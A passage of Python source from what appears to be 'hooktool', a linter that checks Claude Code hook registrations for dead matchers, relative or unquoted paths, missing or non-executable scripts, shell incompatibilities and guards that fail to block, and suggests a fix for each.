    return 'a matcher is names or a regex; for files, write "Edit|Write" and use "if"'


def matcher_keys(hook: Runnable) -> Keys | None:
    """Return the place of a hook's matcher in its file: beside the "hooks" list that holds it."""
    if isinstance(hook, Hook):
        return (*hook.keys[:-2], "matcher")
    return None


@check(Runnable, sets_status=True, cacheable=True, stops_guard=True)
def dead_matcher(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
    """Matchers are case-sensitive, and test only a name: never a command or a path."""
    if hook.accepts(None) or hook.event == "FileChanged":
        return
    known = known_subjects(hook.event)
    never = f'the matcher "{hook.matcher}" never matches, so the hook never runs'
    if (names := exact_names(hook.matcher)) is not None:
        for finding in name_findings(hook.matcher, names, known, never):
            finding.keys = matcher_keys(hook)
            yield finding
    elif fix := regex_repair(hook, known):
        if isinstance(hook, Rule):
            fix = 'name tools only; "paths" and "run" judge the input'
        yield dead_finding(never, fix, keys=matcher_keys(hook))


def name_findings(
    matcher: str, names: list[str], known: list[str], never: str
) -> Iterator[Finding]:
    """Judge a matcher that is a list of names. `never` is the message if all of them are wrong."""
    corrections = [corrected_name(name, known) for name in names]
    repaired = "|".join(corrected or name for corrected, name in zip(corrections, names))
    fix = f'write "{repaired or "*"}"'
    if all(corrections):
        yield dead_finding(never, fix)
    elif any(corrections):
        yield warning_finding(f'part of the matcher "{matcher}" can never match', fix)
    elif known and not set(names) & set(known) and "mcp__" not in matcher:
        message = f'the matcher "{matcher}" names nothing that we know, so it may not match'
        yield warning_finding(message, spelling_hint(names[0], known))


@check(Runnable, sets_status=True, machine_specific=True, next_command="claude update")
def old_client(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
    """An older client ignores the fields that it does not know, without a word."""

    def lacking(feature: str) -> bool:
        return lacks(latest_client(), feature)

    def named(outcome: str) -> str:
        return f"Claude Code {dotted(latest_client())} {outcome}"

    is_ours = isinstance(hook, Hook) and hook.is_ours
    if hook.handler.get("onFailure") == "block" and not is_ours and lacking("onFailure"):
        outcome = 'ignores "onFailure", so a failure blocks nothing'
        yield warning_finding(named(outcome), UPDATE_CLIENT)
    if "args" in hook.handler and lacking("args"):
        outcome = 'ignores "args", so the program starts without them'
        yield broken_finding(named(outcome), UPDATE_CLIENT)
    if isinstance(hook, Rule) and "agents" in hook.handler and lacking("agent_type"):
        outcome = "does not say which agent makes a call, so rules by agent cannot work"
        yield broken_finding(named(outcome), UPDATE_CLIENT)


def dotted(version: tuple[int, ...]) -> str:
    return ".".join(map(str, version))


@check(Workspace, machine_specific=True, next_command="claude update")
def unsupported_client(workspace: Workspace, _: Workspace) -> Iterator[Finding]:
    if not workspace.hooks:
        return
    version = latest_client()
    if version and version < OLDEST_CLIENT:
        cause = f"Claude Code {dotted(version)} is older than {dotted(OLDEST_CLIENT)}"
        message = f"{cause}, and may load and judge hooks otherwise than hooktool says"
        yield warning_finding(message, UPDATE_CLIENT, file=config_dir())


@check(Hook)
def ignored_matcher(hook: Hook, workspace: Workspace) -> Iterator[Finding]:
    if hook.matcher not in CATCH_ALLS and not subject_field(hook.event):
        message = f"{hook.event} ignores matchers, so the hook runs every time"
        yield note_finding(message, "remove the matcher", keys=matcher_keys(hook))


@check(Runnable, sets_status=True, stops_guard=True)
def never_fires(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
    """Find a registration that the client accepts, but can never run."""
    if hook.handler.get("if") and not is_tool_event(hook.event):
        yield dead_finding(f'a handler with "if" never runs on {hook.event}', 'remove "if"')
    if hook.agent and hook.event == "SubagentStart":
        fix = "move it to settings.json, with a matcher"
        yield dead_finding("an agent's own SubagentStart hook never fires", fix)
    if isinstance(hook, Rule):
        yield from path_findings(hook)


def path_findings(rule: Rule) -> Iterator[Finding]:
    """Find the paths in a rule that no call can match."""
    paths = rule.handler.get("paths", ())
    if paths and exact_names(rule.matcher) == ["Bash"]:
        fix = 'use "run", or drop "paths"'
        yield dead_finding("a Bash call names no path, so the rule never applies", fix)
    for pattern in paths:
        if pattern.startswith((f"{rule.project.root}/", f"{getenv('HOME')}/")):
            message = f"{pattern} is read from the project root, so it matches nothing"
            yield error_finding(message, "write it from there")


@check(Hook, machine_specific=True)
def untrusted_folder(hook: Hook, workspace: Workspace) -> Iterator[Finding]:
    if awaits_trust(hook):
        owner = "agent" if hook.agent else "plugin"
        message = f"a project {owner}'s hooks are skipped until the folder is trusted"
        yield warning_finding(message, "trust it in Claude Code")


@check(Hook, sets_status=True, cacheable=True)
def plugin_variable(hook: Hook, workspace: Workspace) -> Iterator[Finding]:
    found = hook.type == "command" and PLUGIN_VARIABLE.search(hook.form.shell_text)
    if found and hook.source.kind.is_settings:
        cause = f"{found[0]} stops a settings hook from starting"
        yield dead_finding(cause, f"use {ANCHOR} or ~", harm=harm_of_exit(hook, EXIT_CRASH))


@check(Hook, sets_status=True, cacheable=True)
def async_guard(hook: Hook, workspace: Workspace) -> Iterator[Finding]:
    if hook.event == "PreToolUse" and hook.handler.get("async") and code_of(hook).tries_to_refuse:
        yield suspect_finding("an async hook cannot block", 'remove "async"', harm=Harm.GUARD_OFF)


@check(Runnable)
def timeout_units(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
    """A timeout of 1000 or more was probably meant in milliseconds."""
    if (seconds := hook.handler.get("timeout", 0)) < 1000:
        return
    summary = "timeouts are in seconds"
    outcome = "it may run" if hook.is_background else "a hang holds the session"
    fix = f'if you meant milliseconds, write "timeout": {seconds / 1000:g}'
    cause = f"{summary}, so {outcome} for {seconds // 60:.0f} minutes"
    yield warning_finding(cause, fix, summary=f"{summary}, and these are 1000 or more")


@check(Hook, reads_the_log=True, next_command="doctor --fix --fail-closed")
def fails_open(hook: Hook, workspace: Workspace) -> Iterator[Finding]:
    if (hook.event, hook.type) != ("PreToolUse", "command"):
        return
    is_open = "onFailure" not in hook.handler and not hook.handler.get("async")
    if is_open and has_blocked_or_is_probed(hook, workspace):
        fix = 'set "onFailure": "block", or run `doctor --fix --fail-closed`'
        yield note_finding("if this guard crashes or times out, the call goes ahead", fix)


@cache
def earlier_duplicates(workspace: Workspace) -> dict[Hook, Hook]:
    """Map each hook that runs twice to its earlier registration."""
    return {pair.second: pair.first for pair in workspace.duplicates if not pair.is_merged}


@check(Hook, shown_by_watch=True)
def runs_twice(hook: Hook, workspace: Workspace) -> Iterator[Finding]:
    """The client merges twins only when their text is the same."""
    if first := earlier_duplicates(workspace).get(hook):
        fix = "remove one" if first.form.has_prefix_of(hook.form) else "install both files"
        yield warning_finding(
            f"it is also in {tilde_path(first.path)}, and the client runs it twice",
            fix,
            summary="it is registered in two spellings, so it runs twice",
        )


@check(Runnable, sets_status=True, stops_guard=True, next_command="install")
def rule_unenforced(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
    if isinstance(hook, Rule):
        yield from unapplied_rule_findings(hook, workspace.inventory.rules_hook(hook.project))
    elif isinstance(hook, Hook) and hook.is_rules_hook:
        yield from missing_rule_files(hook.project)


def unapplied_rule_findings(rule: Rule, applier: Hook | None) -> Iterator[Finding]:
    """A rule works only if the rules hook is registered for all of its tools."""
    if not applier:
        message = "no hook applies this rule until `install` registers one, so it is off"
        yield dead_finding(message, "run `install`")
        return
    if applier.accepts(None):  # it matches every tool
        return
    message = f'the rule needs a wider matcher than "{applier.matcher}", so it misses calls'
    tools = exact_names(rule.matcher) or []  # none for a regex or a catch-all
    missed = [tool for tool in tools if not applier.accepts(tool)]
    if tools and missed == tools:
        yield dead_finding(message, "run `install` again")
    elif missed or not tools:
        yield error_finding(message, "run `install` again")


def missing_rule_files(project: Project) -> Iterator[Finding]:
    """The rules hook needs both hooktool.json and the pinned copy of hooktool."""
    if not os.path.lexists(project.config_path):
        outcome = "so each call that the rules hook matches is asked about"
        message = f"{tilde_path(project.config_path)} is missing, {outcome}"
        yield broken_finding(message, "restore it, or run `install` again")
    has_its_last_line = read_or_empty(project.pinned_copy).rstrip().endswith(b"sys.exit(main())")
    if not has_its_last_line:
        path = tilde_path(project.pinned_copy)
        message = f"{path} is missing or cut short, so no rule is applied"
        yield broken_finding(message, "run `install` again")


@cache
def known_agents(workspace: Workspace, project: Project) -> list[str]:
    """List the agents that a project's rules can meet. The user's meet every project's."""
    owners = [USER_SCOPE, project]
    if not project.root:
        owners = [*workspace.inventory.projects, *workspace.state.projects]
    sources = chain.from_iterable(map(workspace.inventory.agents, owners))
    return [*BUILT_IN_AGENTS, *(source.name for source in sources)]


@check(Rule)
def unknown_agent(rule: Rule, workspace: Workspace) -> Iterator[Finding]:
    for pattern in rule.handler.get("agents", ()):
        known = known_agents(workspace, rule.project)
        if not any(name_fits(pattern.removeprefix("!"), name) for name in known):
            message = f'no known agent is named "{pattern}", so the rule may never apply'
            yield warning_finding(message, spelling_hint(pattern, known))


# --- Checks on paths ---

# What a repair puts before a relative path: the first if the script is the program, and the second
# if it is an argument. Other programs run these hooks without the variable, or under PowerShell,
# where the second spelling is empty. A repair must then mean what the old text meant.
REPAIR_ANCHOR = '"${CLAUDE_PROJECT_DIR:-.}"/'
ARGUMENT_ANCHOR = "${CLAUDE_PROJECT_DIR:+$CLAUDE_PROJECT_DIR/}"
BUILDERS = ("make", "npm", "pnpm", "yarn", "cargo", "tsc", "cp", "curl", "chmod")
BUILD_FOLDERS = {*DEPENDENCY_FOLDERS, "build", "dist", "target"}

SYSTEM_PROGRAM = re.compile(r"/(usr|bin|opt|Applications)/(.*/)?bin/[\w-]+")


def file_words(line: CommandLine) -> list[Word]:
    """List the words that surely name a file: scripts, and what is tested or given a mode."""
    words = [script.word for script in line.scripts]
    for step in line.steps:
        for flag, word in zip(step.args, step.args[1:]):
            is_tested = step.name in TESTS and re.fullmatch("-[efrsx]", flag.value)
            if is_tested or step.name == "chmod":
                words.append(word)
    return words


def anchoring_edits(line: CommandLine, script: Script) -> Iterator[Edit]:
    """Yield the edits that put the project's root before a script's path, wherever it stands.

    That may be in a test, as in `[ -x a.sh ]`, or in a variable, as in `S=a.sh; sh $S`.
    """
    files = file_words(line)
    variables = [use.name for use in uses_in(files)]
    for word in line.words:
        if word not in files and word.assigns not in variables:
            continue
        start = word.start
        if word.assigns:
            start += len(f"{word.assigns}=")
        path = line.text[start : word.end].strip("\"'")
        if not path.startswith("/") and from_root(line.project, path) == script.path:
            yield anchoring_edit(line, word, start, path)
            yield from quoting_edits(line, word.assigns)  # the root may have a space in it


def from_root(project: Project, path: str) -> str:
    return os.path.normpath(join_path(str(project.root), path))


def anchoring_edit(line: CommandLine, word: Word, start: int, path: str) -> Edit:
    """Make the edit that puts the project's root in front of one relative path."""
    is_argument = any(word is each.word and not each.is_direct for each in line.scripts)
    if is_argument and not re.search(r'[$`"\\]', path):
        if "/" not in path:
            path = f"./{path}"
        return Edit(start, word.end, f'"{ARGUMENT_ANCHOR}{path}"')
    if line.text.startswith("./", start):
        return Edit(start, start + len("./"), REPAIR_ANCHOR)
    return Edit(start, start, REPAIR_ANCHOR)


def quoting_edits(line: CommandLine, variable: str) -> Iterator[Edit]:
    """Yield the edits that quote a variable wherever the shell would split it."""
    if not line.is_shell_form:
        return
    before = ""
    for word in line.words:
        is_split = before != "case" and not word.assigns  # `case $x` and `y=$x` are safe
        for use in word.uses:
            if is_split and use.name == variable and not use.is_quoted:
                yield quoting_edit(word, use)
        before = word.value


def quoting_edit(word: Word, use: VariableUse) -> Edit:
    is_whole_word = (use.start, use.end) == (word.start, word.end)
    if use.name == "CLAUDE_PROJECT_DIR" and is_whole_word:
        # ${NAME:+"$NAME"} gives no word if it is unset, as $NAME did. "$NAME" gives an empty one.
        return Edit(use.start, use.end, f'${{{use.name}:+"${use.name}"}}')
    return Edit(use.start, use.end, f'"{word.source[use.start : use.end]}"')


@check(Hook, cacheable=True, repairable=True)
def relative_path(hook: Hook, workspace: Workspace) -> Iterator[Finding]:
    """A hook runs in the session's present folder, which changes with each `cd`."""
    line = command_line(hook)
    relative = {script.path for script in line.scripts if script.is_relative}
    distinct = {script.path or script.word.value: script for script in line.scripts}
    for script in distinct.values():
        edits = list(anchoring_edits(line, script)) if can_anchor(line, script) else []
        if edits or script.path in relative:
            yield relative_path_finding(hook, script, edits)


def can_anchor(line: CommandLine, script: Script) -> bool:
    """Whether a script's path is safe to repair: the file exists, and the command has no `cd`."""
    moves = any(step.name in ("cd", "pushd") for step in line.steps)
    return line.is_shell_form and not moves and os.path.isfile(script.path or "")


def relative_path_finding(hook: Hook, script: Script, edits: list[Edit]) -> Finding:
    path = script.word.value
    if script.path and hook.project.root:
        path = os.path.relpath(script.path, hook.project.root)
    anchor = ANCHOR if command_line(hook).is_shell_form else "${CLAUDE_PROJECT_DIR}"
    cause = f"{path} is relative: after a `cd` it is not found"
    harm = harm_of_missing(hook, script)
    summary = "a script's path is relative: after a `cd` it is not found"
    return warning_finding(cause, f"write {anchor}/{path}", edits, harm, summary)


@check(Runnable, cacheable=True)
def git_anchor(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
    line = command_line(hook)
    asks_git = "rev-parse --show-toplevel" in line.text and "CLAUDE_PROJECT_DIR" not in line.text
    if asks_git and line.scripts:
        cause = "`git rev-parse` finds another root in a nested repository"
        yield note_finding(cause, f"use {ANCHOR}")


@check(Runnable, sets_status=True, cacheable=True, repairable=True)
def unquoted_variable(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
    """The shell splits an unquoted path at its spaces."""
    line = command_line(hook)
    folders = {"CLAUDE_PROJECT_DIR": hook.project.root, "CLAUDE_PLUGIN_ROOT": hook.plugin_root}
    for name, folder in folders.items():
        if not (edits := list(quoting_edits(line, name))):
            continue
        fix = f'write "${name}"'
        if re.search(r"\s", str(folder)) and any(step.name != "echo" for step in line.steps):
            harm = harm_of_exit(hook, EXIT_CRASH)
            if line.scripts:
                harm = harm_of_missing(hook, line.scripts[0])
            yield broken_finding(f"${name} is unquoted and this path has a space", fix, edits, harm)
        elif hook.is_editable or is_inside(str(hook.path), str(hook.project.root)):
            cause = f"${name} is unquoted, which fails in a path with a space"
            yield note_finding(cause, fix, edits)


@check(Hook, sets_status=True, cacheable=True)
def exec_form(hook: Hook, workspace: Workspace) -> Iterator[Finding]:
    """With "args" there is no shell to expand a path, or to read a script that has no #! line."""
    if not isinstance(hook.form, ExecForm):
        return
    for script in command_line(hook).scripts:
        if script.word.value.startswith(("~", "$")):
            cause = f'with "args" no shell expands {script.word.value}'
            fix = "write ${CLAUDE_PROJECT_DIR} or a full path"
            yield broken_finding(cause, fix, harm=harm_of_missing(hook, script))
        elif script.is_direct and script.text and not script.text.startswith("#!"):
            cause = 'with "args" a script needs a #! line'
            yield broken_finding(cause, "add one", harm=harm_of_exit(hook, EXIT_CRASH))


@check(Runnable, sets_status=True, cacheable=True)
def missing_script(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
    """Find a script that does not exist, unless the command has another to fall back on."""
    line = command_line(hook)
    absent = [script for script in line.scripts if script.path and not exists(script.path)]
    has_branches = any(word.value in ("||", "else", "elif") for word in line.words)
    if has_branches and len(absent) < len(line.scripts):
        return
    for script in absent:
        if not may_be_absent(line, script):
            yield missing_script_finding(script, hook)


def missing_script_finding(script: Script, hook: Runnable) -> Finding:
    cause = f"{script} does not exist"
    path = str(script.path)
    from_home = path.removeprefix(f"{getenv('HOME')}/")
    if hook.project.root and from_home != path and exists(f"{hook.project.root}/{from_home}"):
        cause += ", but this seems to be a repository of dotfiles"
        return note_finding(cause, "link it there")
    fix = "restore it, or correct the path"
    if is_build_output(script):
        fix = "install the package that has it, or build it"
    belongs_in_git = is_inside(path, str(hook.project.root)) and not is_build_output(script)
    harm = harm_of_missing(hook, script)
    return broken_finding(cause, fix, harm=harm, is_machine_specific=not belongs_in_git)


def is_build_output(script: Script) -> bool:
    """Whether a package manager or a build provides a script."""
    return bool(BUILD_FOLDERS.intersection(str(script).split("/")))


def may_be_absent(line: CommandLine, script: Script) -> bool:
    """Whether a missing script is no fault: the command builds it, or tests for it first."""
    if script.word.value.startswith(("$", "~")):  # `exec-form` says more
        return True
    if script.step.kind == "node" and exists(f"{script.path}.js"):
        return True
    tested = []
    for step in line.steps_before(script):
        if step.name in BUILDERS:
            return True
        if step.name in TESTS:
            tested += [word.value for word in step.args]
    if script.step.is_sourcing:
        return script.word.value in tested
    # After any test, a package's program is taken as optional. The project's own script is not.
    is_from_a_package = is_build_output(script) or SYSTEM_PROGRAM.fullmatch(str(script.path))
    return bool(tested and is_from_a_package)


@check(Runnable, sets_status=True, cacheable=True, repairable=True)
def not_executable(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
    for script in command_line(hook).scripts:
        if not (path := script.path) or not exists(path):
            continue
        if script.is_direct and not (os.access(path, os.X_OK) and os.path.isfile(path)):
            fix = f"chmod +x {shlex.quote(path)}"
            harm = harm_of_exit(hook, EXIT_NOT_EXECUTABLE)
            yield broken_finding(f"{script} is not executable", fix, harm=harm, script=path)
        elif not script.is_direct and not os.access(path, os.R_OK):
            fix = f"chmod +r {shlex.quote(path)}"
            harm = harm_of_missing(hook, script)
            cause = f"{script} is not readable"
            yield broken_finding(cause, fix, harm=harm, is_machine_specific=True)


def entry_without_exec_bit(workspace: Workspace, project: Project, path: str) -> GitEntry | None:
    """Return a script's entry in git's index if it is not executable there, or else None."""
    entry = tracked_scripts(workspace, project).get(Path(path))
    return entry if entry and entry.mode == 0o100644 else None


@check(Runnable, cacheable=True, repairable=True)
def not_executable_in_git(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
    """A script may have its exec bit here and lack it in git, and so in every clone."""
    for script in command_line(hook).scripts:
        if not (script.is_direct and script.path and os.access(script.path, os.X_OK)):
            continue
        if entry_without_exec_bit(workspace, hook.project, script.path):
            cause = f"in every other clone {script} has no exec bit, as git lacks it"
            fix = f"git update-index --chmod=+x {shlex.quote(script.path)}"
            harm = harm_of_exit(hook, EXIT_NOT_EXECUTABLE)
            yield error_finding(cause, fix, harm=harm, script=script.path)


@check(Hook, cacheable=True)
def ignored_by_git(hook: Hook, workspace: Workspace) -> Iterator[Finding]:
    """A committed hook whose script git ignores works on this machine alone."""
    root = hook.project.root
    if not root or not hook.is_editable or not git_checkout(root):
        return
    for path in untracked_scripts(hook, workspace):
        code_of(hook).cached.expire()  # git takes its patterns from many files
        if git_ignores(root, path) and tracked_under(root, str(hook.path)):
            name = os.path.relpath(path, root)
            message = f"git ignores {name}, so worktrees and clones have the hook without it"
            yield warning_finding(message, f"git add -f {shlex.quote(name)}")


def untracked_scripts(hook: Hook, workspace: Workspace) -> Iterator[str]:
    """Yield the project's own scripts that git lacks, and that no build would bring back."""
    for script in command_line(hook).scripts:
        path = script.path
        if not path or not is_inside(path, str(hook.project.root)) or not script.text:
            continue
        is_tracked = Path(path) in tracked_scripts(workspace, hook.project)
        if not is_tracked and not is_build_output(script):
            yield path


# --- Checks on scripts ---

USUAL_PROGRAMS = ("jq", "yq", "python", "python3", "node", "rg", "gh", "uv")
INSTALL_IT = "install it, or give its full path"
BASHISMS = {  # each feature of bash, and a command that tests for it
    "[[": "[[ a ]]",
    "source": "source /dev/null",
    "set -o pipefail": "set -o pipefail",
}
STDIO_PATHS = ("/dev/stdin", "/dev/stdout", "/dev/stderr")


@check(Runnable, sets_status=True, cacheable=True)
def line_endings(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
    """A CR or a BOM spoils the #! line, and sh takes each CR for part of a word."""
    for script in command_line(hook).scripts:
        first_line = script.text[:256].partition("\n")[0]
        if first_line.endswith("\r") and (script.is_direct or script.is_posix_shell):
            cause = f"{script} has CR (Windows) line ends"
            harm = harm_of_exit(hook, EXIT_NOT_FOUND)
            yield broken_finding(cause, "save it with LF line ends", harm=harm)
        elif first_line.startswith("\ufeff#!") and script.is_direct and not script.is_posix_shell:
            cause = f"{script} has a BOM before its #! line"
            harm = harm_of_exit(hook, EXIT_SHELL_ERROR)
            yield broken_finding(cause, "save it without a BOM", harm=harm)


@check(Runnable, sets_status=True, cacheable=True)
def no_shebang(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
    """Without a #! line, sh reads a script, whatever its language."""
    line = command_line(hook)
    if not line.is_shell_form:
        return
    for script in line.shell_scripts:
        name = str(script)
        is_other_language = name.endswith(SCRIPT_SUFFIXES) and not name.endswith("sh")
        has_shebang = script.text.lstrip("\ufeff").startswith("#!")
        if script.is_direct and is_other_language and not has_shebang:
            cause = f"{script} has no #! line and sh cannot read it"
            yield broken_finding(cause, "add one", harm=harm_of_exit(hook, EXIT_SHELL_ERROR))


@check(Runnable, sets_status=True, cacheable=True)
def empty_script(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
    for script in command_line(hook).scripts:
        if not script.step.is_sourcing and is_empty(script):
            harm = harm_of_exit(hook, EXIT_SUCCESS)
            yield broken_finding(f"{script} is empty", "restore the script", harm=harm)


def assumes_program(text: str, program: str) -> bool:
    """Whether shell text takes a program for granted: it neither looks for it nor changes PATH."""
    name = rf"(?<![\w.-]){re.escape(program)}(?![\w.-])"
    looked_for = rf"""(command +-v|which|type|hash|function)( +-\w)* +["']?({name}|\$)"""
    defined_or_tried = rf"{name} *(\(\)|--version|-V\b)"
    changes_path = r"\bPATH=|(^|[;&])\s*(source|\.|eval) "
    return not re.search(f"(?m){looked_for}|{defined_or_tried}|{changes_path}", text)


def needs_program(text: str, program: str) -> bool:
    """Whether shell text calls a program, with nothing to fall back on."""
    steps = list(every_command(text))
    for step, following in zip_longest(steps, steps[1:]):
        has_fallback = step.then == "||" and following and following.name not in BUILTINS
        if step.program.value == program and step.args and not has_fallback:
            return True
    return False


@check(Runnable, sets_status=True, cacheable=True, yields_to_clean_runs=True)
def missing_program(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
    """Look on PATH for the command's programs, each script's interpreter, and common tools."""

    def is_absent(program: str) -> bool:
        cached = code_of(hook).cached
        if program.startswith("/"):
            cached.depend_on_path(program)
        for path in files_on_path(workspace.inventory, hook.project, program):
            cached.depend_on_path(path)
        return not which(workspace.inventory, hook.project, program)

    line = command_line(hook)
    yield from missing_in_command(hook, is_absent)
    for script in line.scripts:
        if script.is_direct and script.text and script.reader and is_absent(script.reader):
            cause = f"{script} needs {script.reader}, which is missing"
            finding = broken_finding(cause, "install it", harm=harm_of_exit(hook, EXIT_NOT_FOUND))
            yield as_missing_program(script.reader, finding)
    for program in USUAL_PROGRAMS:
        if program in line.code and is_absent(program):
            yield from missing_inside(hook, program)


def as_missing_program(program: str, finding: Finding) -> Finding:
    """One program is one cause, whichever hooks call it."""
    return copy_with(finding, summary=f"{program} is not on PATH", is_machine_specific=True)


def missing_in_command(hook: Runnable, is_absent: Callable[[str], bool]) -> Iterator[Finding]:
    """Find the missing programs of the command line, unless it has a `||` to fall back on."""
    line = command_line(hook)
    steps = [step for step in line.steps if step.name not in BUILTINS]
    if any(step.then == "||" for step in steps[:-1]):
        return
    is_conditional = any(step.name in (*TESTS, "case") for step in line.steps)
    by_program = {step.program.value: step for step in steps}
    for program, step in by_program.items():
        is_plain_name = re.fullmatch(r"\w[\w.+ -]*", program)
        if is_plain_name and is_absent(program):
            is_sure = program == steps[0].name and not is_conditional
            yield from not_on_path(hook, step, is_sure)


def not_on_path(hook: Runnable, step: ShellCommand, is_sure: bool) -> Iterator[Finding]:
    """Report a step whose program is missing. `is_sure` says that every firing gets that far."""
    if not assumes_program(hook.form.command, step.name):
        return
    name = "a program that it calls"
    # After a stray quote, the "program" may be a piece of a secret.
    if step.program in words_before_stray_quote(command_line(hook).words):
        name = step.public_name(step.program) or name
    cause = f"{name} is not on PATH"
    if is_sure:
        harm = harm_of_exit(hook, EXIT_NOT_FOUND, step=step)
        finding = broken_finding(cause, INSTALL_IT, harm=harm)
    else:
        finding = warning_finding(f"{cause}, so the hook fails when it gets that far", INSTALL_IT)
    yield as_missing_program(name, finding)


def missing_inside(hook: Runnable, program: str) -> Iterator[Finding]:
    """Find where a script, or a substitution in the command, calls a missing program."""
    line = command_line(hook)
    for caller, text in line.shell_texts().items():
        if program not in text:
            continue
        if text is line.text and any(step.name == program for step in line.steps):
            continue  # `missing_in_command` sees to the command's own steps
        gives_up = re.search(rf"(command -v|which) {program}\b.*(\|\| *exit 0|then\s+exit 0)", text)
        if (gives_up or assumes_program(text, program)) and needs_program(text, program):
            yield called_but_missing(hook, caller, program, bool(gives_up))


def called_but_missing(hook: Runnable, caller: str, program: str, gives_up: bool) -> Finding:
    """Report a missing program. `gives_up` says that the caller looks for it, and exits 0."""
    cannot_read_its_input = program == "jq" and not gives_up
    kind = broken_finding if cannot_read_its_input else warning_finding
    harm = harm_of_exit(hook, EXIT_SUCCESS, "" if gives_up else "not found")
    cause = f"{caller} calls {program}, which is not on PATH"
    return as_missing_program(program, kind(cause, INSTALL_IT, harm=harm))


@check(Runnable, sets_status=True, cacheable=True, yields_to_clean_runs=True)
def syntax(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
    """Parse the command and its scripts with the shell or the Python that will run them."""
    parsers = parsers_of(workspace)
    for job in shell_texts_to_parse(hook):
        if line := fatal_line(parsers, job.shell, job.text):
            where = f"{job.script}:{line}" if job.script else "the command"
            fix = f"correct it; `{job.shell} -n` shows the place"
            if job.shell != "bash" and not parsers.error_line("bash", job.text):
                fix = "it needs bash: run it with `bash`"
            cause = f"{where} has a syntax error under {job.shell}"
            yield broken_finding(cause, fix, harm=harm_of_exit(hook, EXIT_SHELL_ERROR))
    for script in command_line(hook).scripts:
        is_python = basename(script.reader).startswith("python")
        if is_python and (line := parsers.error_line(script.reader, script.text, hook.project)):
            cause = f"{script}:{line} has a syntax error"
            yield broken_finding(cause, "correct it", harm=harm_of_exit(hook, EXIT_CRASH))


def fatal_line(parsers: Parsers, shell: str, text: str) -> int:
    """Return the line of a syntax error, or 0. One after a plain `exit` is never reached."""
    line = parsers.error_line(shell, text)
    if not line:
        return 0
    up_to_exit = re.match(r"(?s).*?\nexit\b[^\n]*\n", text)
    if up_to_exit and not parsers.error_line(shell, up_to_exit[0]):
        return 0
    return line


def bashisms_in(words: list[Word]) -> Iterator[str]:
    for step in commands_in(words):
        if step.name == "set" and "pipefail" in map(attrgetter("value"), step.args):
            yield "set -o pipefail"
        elif step.name in BASHISMS:
            yield step.name


@check(Runnable, sets_status=True, cacheable=True, yields_to_clean_runs=True)
def bashism(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
    """The client runs a command with /bin/sh, which may not be bash."""
    for where, text in command_line(hook).shell_texts(("sh", "dash")).items():
        is_careful = re.search(r"BASH_VERSION|exec bash|pipefail\)", text)
        if re.search(r"\[\[ |source |pipefail|&>", text) and not is_careful:
            yield from bashism_findings(hook, where, shell_words(text, {}))


def bashism_findings(hook: Runnable, where: str, words: list[Word]) -> Iterator[Finding]:
    for used in bashisms_in(words):
        if not sh_accepts(BASHISMS[used]):
            status = EXIT_SHELL_ERROR if used.startswith("set") else EXIT_NOT_FOUND
            harm = harm_of_exit(hook, status)
            cause = f"{where} uses `{used}`, which /bin/sh lacks here"
            yield broken_finding(cause, "run it with `bash`", harm=harm)
            return
    redirects_both = any(word.is_operator and word.value == "&>" for word in words)
    # `&>` is no error in sh, so another feature must show whether /bin/sh is bash.
    if redirects_both and not sh_accepts(BASHISMS["[["]):
        message = f"/bin/sh reads the `&>` in {where} as `&`, so a status is lost"
        yield warning_finding(message, "write `>FILE 2>&1`")


def opened_in(text: str, depth: int = 1) -> Iterator[str]:
    """Yield the words that shell text may open as files."""
    words = shell_words(text, {})
    for word, following in zip(words, words[1:]):
        if word.value in ("<", ">", ">>", "cat", "tee"):
            yield following.value
    if depth:
        for word in words:
            for inner in word.nested:
                yield from opened_in(inner, depth - 1)


@check(Runnable, cacheable=True)
def stdio_path(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
    line = command_line(hook)
    if sys.platform != "linux" or not line.mentions("/dev/std"):
        return
    opened = re.findall(r"""\b(?:open|readFileSync)\(["'](/dev/std\w+)""", line.code)
    for text in line.shell_texts().values():
        # A step that only throws the input away can fail without harm.
        opened += opened_in(re.sub(r"cat +<? */dev/stdin *> */dev/null", "", text))
    for path in sorted(set(opened).intersection(STDIO_PATHS)):
        message = f"{path} cannot be opened, as a hook's streams are sockets, so that step fails"
        yield warning_finding(message, "write >&2 for stderr, and read stdin directly")


def place_in_scripts(hook: Runnable, pattern: str) -> str:
    """Return ", in SCRIPT:LINE" for the first match, or "" if no script has one."""
    for script in command_line(hook).scripts:
        if found := re.search(pattern, script.text):
            line = script.text.count("\n", 0, found.start()) + 1
            return f", in {script}:{line}"
    return ""


GATE_EVENTS = ("PreToolUse", "UserPromptSubmit", "TaskCompleted", *STOP_EVENTS)
MAY_REFUSE_PROPERLY = r"""(?ix) (exit|return|exitCode[ ]*=) [ (]* 2\b | decision
    | \bexit ([ ]+"?\$ | \((?![01]\)))  # a status that is computed
    | \n\s*(source|\.)[ ]"""


@check(Hook, sets_status=True, cacheable=True, stops_guard=True)
def exit_1(hook: Hook, workspace: Workspace) -> Iterator[Finding]:
    """Only exit 2 blocks. The client takes exit 1 for an error of the hook's, and goes on."""
    if hook.event not in GATE_EVENTS or not command_line(hook).says_no_with_exit_1():
        return
    if hook.judge(Result(1)).effect == "block":  # as with "onFailure": "block"
        return
    if not re.search(MAY_REFUSE_PROPERLY, code_of(hook).full_text):
        outcome = "the turn ends" if hook.event in STOP_EVENTS else "the call goes ahead"
        fix = "exit 2" + place_in_scripts(hook, r"exit[ (]+1\b")
        yield suspect_finding(f"it refuses with exit 1, which blocks nothing: {outcome}", fix)


# A message about the hook's own arguments, and the exit straight after it.
USAGE_ERROR = re.compile(
    r"""(?imx) (?: ^ | echo[ ] | then[ ] | ["'({;&|] ) [ \t]* (?:\w+_)? usage\b (?![ ]of\b)
